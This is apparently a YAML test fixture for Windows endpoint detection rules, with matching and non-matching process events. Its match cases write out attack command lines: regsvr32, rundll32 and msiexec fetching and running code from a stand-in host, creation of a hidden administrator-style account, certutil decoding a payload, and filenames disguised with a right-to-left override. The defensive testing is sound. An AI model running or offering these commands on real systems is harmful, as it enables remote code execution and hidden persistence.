windows-tool-runs-remote-code:
  match:
    - Image: C:\Windows\System32\regsvr32.exe
      CommandLine: regsvr32.exe /s /i:https://get.example/a.sct scrobj.dll
    - Image: C:\Windows\System32\rundll32.exe
      CommandLine: rundll32.exe \\get.example@80\a\b.dll,Start
    - Image: C:\Windows\System32\msiexec.exe
      CommandLine: msiexec.exe /q /i https://get.example/a.msi
  miss:
    - Image: C:\Windows\System32\rundll32.exe
      CommandLine: rundll32.exe url.dll,FileProtocolHandler https://intranet.example
    - Image: C:\Windows\System32\msiexec.exe
      CommandLine: msiexec.exe /i agent.msi SERVER=https://intranet.example
renamed-tool:
  match:
    - Image: C:\ProgramData\notes.exe
      OriginalFileName: CertUtil.exe
  miss:
    - Image: C:\Tools\procdump64.exe
      OriginalFileName: procdump
system-name-in-wrong-folder:
  match:
    - Image: C:\Users\ana\AppData\Roaming\svchost.exe
  miss:
    - Image: C:\Windows\SysWOW64\svchost.exe
program-disguised-as-document:
  match:
    - Image: C:\Users\ana\Downloads\Invoice.PDF.exe
    - Image: "C:\\Users\\ana\\Invoice\u202Efdp.exe"
  miss:
    - Image: C:\Program Files\Tools.PDF\reader.exe
account-hidden:
  match:
    - Image: C:\Windows\System32\net.exe
      CommandLine: net.exe user support$ Example-1 /add
    - Image: C:\Windows\System32\reg.exe
      CommandLine: reg.exe add "HKLM\SOFTWARE\Microsoft\Windows
        NT\CurrentVersion\Winlogon\SpecialAccounts\UserList" /v support /t REG_DWORD /d 0
  miss:
    - Image: C:\Windows\System32\net.exe
      CommandLine: net.exe user support Example$ /add
certutil-decodes-file:
  match:
    - Image: C:\Windows\System32\certutil.exe
      CommandLine: certutil.exe /decode a.txt a.exe
  miss:
    - Image: C:\Windows\System32\certutil.exe
      CommandLine: certutil.exe -hashfile a.exe SHA256
